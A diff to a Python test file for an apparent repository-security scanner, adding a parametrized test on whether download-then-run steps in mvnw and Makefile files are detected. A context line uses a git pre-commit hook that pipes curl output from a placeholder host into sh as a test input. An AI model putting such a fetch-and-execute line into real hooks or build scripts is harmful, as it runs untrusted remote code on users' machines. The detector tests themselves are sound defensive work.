@@ -62,3 +62,12 @@ def test_a_download_that_is_run_later_is_seen_past_a_line_that_is_no_shell():
 def test_a_hook_s_danger_is_seen_before_a_syntax_error():
     findings = judge({".husky/pre-commit": "curl https://new.invalid/a | sh\nfi\n"})
     assert "hook.dangerous" in {finding.rule for finding in findings}
+
+
+@pytest.mark.parametrize(
+    ("path", "text", "is_run"),
+    [("mvnw", 'a="./b.sh"', False), ("mvnw", "./b.sh", True), ("Makefile", "A=./b.sh", True)],
+)
+def test_a_wrapper_that_only_names_its_download_does_not_run_it(path, text, is_run):
+    findings = judge({path: f'curl -o b.sh "$url"\nfi\n{text}\n'})
+    assert (Kind.DOWNLOAD_RUN in {gain.kind for finding in findings for gain in finding.gains}) == is_run
